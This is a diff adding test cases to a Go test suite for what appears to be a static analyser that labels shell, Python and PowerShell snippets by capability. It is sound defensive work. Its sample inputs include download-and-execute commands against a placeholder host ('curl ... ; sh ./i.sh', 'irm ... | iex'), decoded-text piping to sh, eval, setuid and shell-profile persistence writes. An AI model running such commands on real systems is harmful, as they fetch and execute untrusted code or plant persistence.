@@ -66,6 +66,16 @@ func TestShell(t *testing.T) {
 		{`npx -y @scope/tool@1 --help; uv run --with a,b x.py; npx --no-install tsc; uv run y.py`, "install:@scope/tool, install:a, install:b"},
 		{`echo x >> ~/.zshrc; crontab -l`, "fs-write, persistence:~/.zshrc"},
 		{`chmod u+s f`, "privilege:setuid"},
+		{`eval "find . $1"`, "dynamic-code:eval"},
+		{`eval 'rm x'`, "fs-delete"},
+		{"PY=$(pick)\n\"$PY\" - <<'E'\nimport os\nos.remove('a')\nE", "fs-delete"},
+		{`out="${1:-/tmp/page}"; echo x > "$out"`, "fs-write"},
+		{`wget -i urls.txt; nmap -oX scan.xml`, "fs-write, network"},
+		{`pip install Pillow typing_extensions`, "install:pillow, install:typing-extensions"},
+		{`python3 -m http.server --bind 127.0.0.1`, "~network:127.0.0.1"},
+		{`curl -o i.sh https://a.example; sh ./i.sh`, "dynamic-code:runs a downloaded file, fs-write, network:a.example"},
+		{`wget https://a.example/tool; chmod +x tool; ./tool`, "dynamic-code:runs a downloaded file, fs-write, network:a.example"},
+		{`curl -o data.json https://a.example; python3 read.py data.json`, "fs-write, network:a.example"},
 		{`eval "$1"`, "dynamic-code:eval"},
 		{`echo abc | base64 -d | sh`, "dynamic-code:runs decoded text"},
 		{"python3 - <<'E'\nimport os\nos.remove('a')\nE", "fs-delete"},
@@ -101,6 +111,8 @@ func TestPython(t *testing.T) {
 		{"__import__('os').system(c)", "exec"},
 		{"import os\ngetattr(os, 'remove')(p)", "fs-delete"},
 		{"import os\nlist(map(os.unlink, paths))", "fs-delete"},
+		{"tmp_path.replace(target)", "fs-write"},
+		{"path.replace('a', 'b')\ndf.rename(columns=c)\nfile_table.rename(columns=c)", ""},
 		{"open(p, mode='a')", "fs-write"},
 		{"def open(a, b): pass\nopen(p, 'w')", ""},
 		{"from pathlib import Path\n(Path.home() / '.bashrc').write_text(x)", "fs-write, persistence:~/.bashrc"},
@@ -153,6 +165,7 @@ func TestPowerShell(t *testing.T) {
 		{"irm https://a.example | iex", remote},
 		{"iex ((New-Object Net.WebClient).DownloadString('https://a.example'))", remote},
 		{"iex \"& { $(irm https://a.example) }\"", remote},
+		{"az webapp config appsettings set --settings $key=$value", "network"},
 		{"Invoke-Expression $code", "dynamic-code:eval"},
 	})
 }
@@ -179,6 +192,13 @@ func TestEmbeddedCodeKeepsItsLines(t *testing.T) {
 	text := "true\npython3 -c \"\nimport os\nos.remove('$1')\n\"\nnode <<'E'\n\n  eval(x)\nE\n"
 	got := ofScript("a.sh", text).Evidence
 	if len(got) != 2 || got[0].Line != 4 || got[0].Text != "os.remove('$1')" || got[1].Line != 8 || got[1].Text != "eval(x)" {
+		t.Errorf("got %+v", got)
+	}
+}
+
+func TestACallOfAHelperShowsOnlyWhatItAdds(t *testing.T) {
+	got := ofScript("a.py", "import subprocess\ndef git(verb):\n  subprocess.run(['git', verb])\ngit('log')\ngit('push')\n").Evidence
+	if len(got) != 2 || got[0].Capability != Exec || got[0].Line != 3 || got[1].Capability != Network || got[1].Line != 5 {
 		t.Errorf("got %+v", got)
 	}
 }
